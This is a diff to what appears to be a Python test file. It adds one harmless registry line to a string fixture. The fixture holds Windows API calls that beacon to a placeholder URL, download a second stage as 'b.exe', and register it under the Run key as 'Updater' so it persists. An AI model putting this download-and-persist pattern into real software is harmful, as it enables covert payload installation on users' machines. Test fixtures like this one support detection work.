@@ -93,6 +93,7 @@ def test_a_purpose_that_the_evidence_shows_picks_its_value(asking):
         CreateEventA(0, 0, 0, $event);
         InternetOpenUrlA(0, $beacon, 0, 0, 0, 0);
         URLDownloadToFileA(0, $stage, "b.exe", 0, 0);
+        RegSetKeyValueA(HKEY_CURRENT_USER, "Software\\\\Acme", "Seen", REG_SZ, "1", 2);
         RegCreateKeyA(HKEY_CURRENT_USER, "Software\\\\Microsoft\\\\Windows\\\\Run", &key);
         RegSetValueExA(key, "Updater", 0, REG_SZ, "b.exe", 6);
         printf("telemetry_port=%d\\nport=%d\\n", 8125, 8443);""",
